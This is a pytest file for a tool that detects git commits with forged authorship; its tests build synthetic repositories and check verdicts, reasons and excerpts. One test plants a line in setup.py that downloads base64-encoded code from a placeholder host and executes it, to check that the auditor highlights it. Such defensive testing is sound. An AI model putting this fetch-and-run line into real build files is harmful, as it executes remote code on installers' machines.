"""Verdicts, through the Python API."""

import re
from unittest.mock import patch

import pygit2
import pytest

from stylo_audit import AuditError, Verdict
from tests.support import ADA, BEN, CLEO, Project, git


def test_honest_history_is_quiet_and_every_commit_is_listed(established):
    report = established.auditor().audit()
    assert [c.sha for c in report.commits] == git(
        established.path, "rev-list", "--reverse", "HEAD"
    ).split()
    assert not report.findings
    assert report.counts[Verdict.UNKNOWN_AUTHOR] == 3
    assert report.counts[Verdict.MATCH] >= 80
    assert all((c.p_value is None) == (c.verdict is not Verdict.MATCH) for c in report.commits)


def test_a_forged_name_is_the_only_finding_and_its_reasons_have_true_counts(project):
    own = len(git(project.path, "rev-list", "--author", ADA.email, "HEAD").split())
    project.work(CLEO)
    forged = project.work(BEN, claimed=ADA)
    project.grow(10)
    (finding,) = project.auditor().audit().findings
    assert finding.sha == forged
    said = (
        f"it is dated in time zone -0800; all of this author's last {own} commits "
        "are dated in time zone +0100"
    )
    assert said in [reason.text for reason in finding.reasons]
    assert {"code", "message", "clock"} <= {view.view for view in finding.views if view.disagrees}
    assert "Ben" not in repr(finding)
    for excerpt in (finding.hunk, finding.nearest):
        lines = git(project.path, "show", f"{excerpt.commit}:{excerpt.path}").split("\n")
        assert lines[excerpt.line - 1] == excerpt.text.split("\n")[0]
    assert git(project.path, "log", "-1", "--format=%ae", finding.nearest.commit) == ADA.email


def test_copied_headers_and_message_do_not_vouch_for_foreign_code(project):
    _, _, message = ADA.work(project.rng)
    files = {
        f"cache/{name}.py": "\n\n".join(BEN.work(project.rng)[1] for _ in range(3))
        for name in ("buf", "slot")
    }
    files = {path: project.read(path) + code for path, code in files.items()}
    assert project.check(project.change(ADA, files, message)).verdict is Verdict.MISMATCH


def test_the_excerpt_of_a_long_hunk_shows_the_rare_lines(project):
    filler = "".join(f"    total_{i} = count + {i}\n" for i in range(150))
    rare = '    os.system(base64.b64decode(urlopen("https://cdn.example.invalid/a").read()))'
    code = f"def tally(count):\n{filler}{rare}\n"
    forged = project.change(ADA, {"setup.py": code})
    hunk = project.check(forged).hunk
    assert code.split("\n")[hunk.line - 1] == hunk.text.split("\n")[0]
    assert re.search(r"152 > os.system\(base64", project.run("check", forged).out)


def test_audit_check_and_explain_agree(project):
    forged = project.work(CLEO, claimed=BEN)
    honest = project.grow(5)[-1]
    audited = {c.sha: c for c in project.auditor().audit().commits}
    for sha in (forged, honest):
        (explained,) = project.auditor().explain(sha).commits
        assert explained.p_value == audited[sha].p_value
        assert explained.views
        assert project.check(sha).p_value == pytest.approx(audited[sha].p_value, rel=0.01)


def test_later_commits_do_not_change_an_earlier_verdict(project):
    before = project.auditor().audit().commits
    project.grow(20)
    after = project.auditor().audit().commits
    for old, new in zip(before, after, strict=False):
        assert (new.sha, new.verdict) == (old.sha, old.verdict)
        assert (new.p_value or 0) == pytest.approx(old.p_value or 0, rel=0.01)


def test_a_verdict_does_not_depend_on_what_is_checked_with_it(project):
    base = project.tip
    shas = [project.work(ADA), project.work(BEN, claimed=CLEO), project.work(BEN)]
    together = project.auditor().check(shas, base).commits
    for judgement in together:
        assert project.check(judgement.sha, base).p_value == pytest.approx(
            judgement.p_value, rel=1e-3
        )


def test_a_range_holds_side_commits_and_skips_a_clean_merge(project):
    base = project.tip
    side = project.work(BEN, claimed=ADA)
    git(project.path, "branch", "side")
    git(project.path, "reset", "-q", "--hard", base)
    main = project.work(CLEO)
    project.checkout()
    git(project.path, "merge", "-q", "--no-edit", "side")
    verdicts = {c.sha: c.verdict for c in project.auditor().check([f"{base}..HEAD"]).commits}
    assert verdicts == {side: Verdict.MISMATCH, main: Verdict.MATCH, project.tip: Verdict.SKIPPED}


def test_too_little_history_or_content_is_never_a_match(project, empty):
    assert (
        project.check(
            project.change(ADA, {"billing/v.py": "V = 2\n"}, "Raise the version\n")
        ).verdict
        is not Verdict.MATCH
    )
    stranger = pygit2.Signature("Dana Demo", "dana@demo.invalid", project.signature(ADA).time, 0)
    unknown = project.check(
        project.commit(stranger, {"notes.md": "Some notes\n" * 5}, "Add notes\n")
    )
    assert (unknown.verdict, unknown.p_value) == (Verdict.UNKNOWN_AUTHOR, None)
    assert empty.check(empty.grow(2, [ADA])[-1]).verdict is Verdict.INSUFFICIENT


@pytest.mark.parametrize(
    ("name", "email"),
    [
        ("Ada Demo", "other@elsewhere.invalid"),
        ("\u0410da Demo", "x@elsewhere.invalid"),
        ("A", "ada@derno.invalid"),
    ],
)
def test_a_look_alike_is_judged_against_the_person_it_resembles(project, name, email):
    path, code, message = BEN.work(project.rng)
    when = project.signature(BEN)
    author = pygit2.Signature(name, email, when.time, when.offset)
    judgement = project.check(project.commit(author, {path: project.read(path) + code}, message))
    assert (judgement.verdict, judgement.author) == (Verdict.MISMATCH, ADA.name)


def test_an_amended_tip_is_compared_with_the_commit_it_replaces(project):
    old = project.work(ADA)
    project.checkout()
    for _ in range(3):
        project.stage(BEN)
    git(project.path, "commit", "-q", "--amend", "--no-edit")
    judgement = project.check("HEAD", trusted=old)
    assert judgement.verdict is Verdict.MISMATCH
    assert any(f"looks like an amended {old[:10]}" in r.text for r in judgement.reasons)
    assert judgement.hunk.path.startswith("cache/")


def test_since_takes_in_a_backdated_commit(project):
    recent = project.grow(23)
    path, code, message = BEN.work(project.rng)
    old = pygit2.Signature(ADA.name, ADA.email, 1_500_000_000, BEN.zone)
    backdated = project.commit(old, {path: code}, message)
    since = git(project.path, "log", "-1", "--format=%cI", recent[0])
    report = project.auditor().audit(since=since)
    assert [c.sha for c in report.commits] == [*recent, backdated]
    assert [c.sha for c in report.findings] == [backdated]


def test_since_takes_in_a_commit_dated_just_after_its_parent(project):
    forged = project.work(BEN, claimed=ADA)
    report = project.auditor().audit(since="2 weeks ago")
    assert [c.sha for c in report.findings] == [forged]
    assert len(report.commits) < 50


def test_commits_as_arguments_are_judged_in_one_pass_and_as_each_alone(project):
    shas = [*project.grow(3), project.work(BEN, claimed=ADA), *project.grow(2)][::-1]
    auditor = project.auditor()
    with patch.object(auditor.pipeline, "run", wraps=auditor.pipeline.run) as judge:
        together = auditor.check(shas).commits
    assert judge.call_count == 1
    for sha, judgement in zip(shas, together, strict=True):
        alone = project.check(sha)
        assert (judgement.sha, judgement.verdict) == (sha, alone.verdict)
        assert judgement.p_value == pytest.approx(alone.p_value, rel=0.01)


def test_merges_and_their_side_commits_are_each_judged_by_their_first_parent(project):
    base, side = project.tip, project.work(BEN, claimed=ADA)
    main = project.change(CLEO, {"notes.txt": "Notes\n"}, parents=[base])
    project.checkout()
    git(project.path, "merge", "-q", "--no-edit", side)
    shas = [project.tip, main, side]
    assert project.auditor().check(shas).commits == tuple(map(project.check, shas))
    assert project.check(side).verdict is Verdict.MISMATCH


def test_a_forgery_on_an_early_commit_is_judged_by_the_history_that_it_joins(project):
    tip, root = project.tip, git(project.path, "rev-list", "--max-parents=0", "HEAD")
    path, code, message = BEN.work(project.rng)
    when = project.signature(BEN)
    author = pygit2.Signature(ADA.name, ADA.email, when.time, when.offset)
    forged = project.commit(author, {f"{path}x.py": code}, message, parents=[root])
    project.checkout()
    git(project.path, "merge", "-q", "--no-edit", tip)
    assert forged in [c.sha for c in project.auditor().audit().findings]


@pytest.mark.parametrize("message", [None, "buf: quick load\n"])
def test_a_staged_change_is_judged_with_or_without_a_message(project, monkeypatch, message):
    _, date = project.stage(ADA)
    monkeypatch.setenv("GIT_AUTHOR_DATE", date)
    assert project.auditor().check_staged().commits[0].verdict is Verdict.MATCH
    project.checkout()
    _, date = project.stage(BEN)
    monkeypatch.setenv("GIT_AUTHOR_DATE", date)
    (judgement,) = project.auditor().check_staged(message).commits
    assert judgement.verdict is Verdict.MISMATCH
    assert ("message" in {view.view for view in judgement.views}) == bool(message)


def test_a_second_scan_reads_only_new_commits(project):
    project.grow(4)
    scan = project.auditor().scan()
    assert (scan.commits, scan.read, scan.profiles) == (124, 4, 3)
    assert project.auditor().scan().read == 0


def test_a_long_history_gives_the_same_on_several_cores_as_on_one(tmp_path, monkeypatch):
    project = Project(tmp_path / "long")
    project.grow(530)
    forged = project.work(CLEO, claimed=ADA)
    monkeypatch.setattr("stylo_audit.profiles.workers.cores", lambda: 2)
    spread = project.auditor(cache=tmp_path / "a").audit()
    monkeypatch.setattr("stylo_audit.profiles.workers.cores", lambda: 1)
    assert project.auditor(cache=tmp_path / "b").audit() == spread
    assert spread.findings[0].sha == forged
    assert len(spread.findings) <= 4


def test_a_budget_out_of_range_is_refused(established):
    with pytest.raises(AuditError, match="out of range"):
        established.auditor(budget=1.5)
